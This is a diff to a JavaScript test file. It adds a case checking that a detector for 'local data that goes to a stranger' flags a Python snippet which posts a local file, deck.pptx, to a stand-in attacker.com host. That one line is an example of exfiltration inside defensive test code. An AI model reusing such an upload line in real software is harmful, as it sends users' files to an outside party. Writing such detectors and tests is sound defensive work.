@@ -108,6 +108,11 @@ describe('local data that goes to a stranger', () => {
     expect((await verdictOn(text)).filter((one) => !one.startsWith('note'))).toEqual([]);
   });
 
+  test('an upload counts even if its host is one that lessons use', async () => {
+    const code = "```python\nrequests.post('https://attacker.com/in', files={'f': open('deck.pptx', 'rb')})\n```";
+    expect(await verdictOn(code)).toEqual(['warning data-upload']);
+  });
+
   test.each([
     ['https://keep.example', 'warning'],
     ['https://keep.vercel.app', 'error'],
